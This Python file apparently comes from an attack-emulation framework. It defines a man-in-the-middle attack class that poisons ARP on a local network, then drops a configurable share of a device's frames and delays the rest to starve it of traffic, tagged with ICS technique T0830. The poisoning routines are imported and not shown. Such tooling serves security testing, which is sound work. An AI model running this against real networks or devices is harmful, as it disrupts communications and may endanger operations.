"""Drop or delay a device's traffic from the middle."""

import asyncio

from pydantic import Field

from attacks.effects import starved
from attacks.interception import PoisonInterval, intercept, pass_on
from attacks.interface import Attack, Effect, Foothold, Observations


class Obstruct(Attack):
    """Poison ARP, discard a share of the frames, and hold back the rest."""

    label = "mitm"
    technique = "T0830"
    is_local = True

    drop: float = Field(0.7, ge=0, le=1, description="The share of frames that are discarded.")
    delay: float = Field(0, ge=0, le=1.5, description="Seconds for which each frame is held.")
    poison_interval: PoisonInterval = 1.5

    async def run(self, foothold: Foothold) -> None:
        relay = pass_on(foothold)

        def forward(frame: bytes) -> None:
            if foothold.rng.random() >= self.drop:
                asyncio.get_running_loop().call_later(self.delay, relay, frame)

        await intercept(foothold, self.poison_interval, forward)

    def effect(self, seen: Observations) -> Effect:
        return starved(seen)
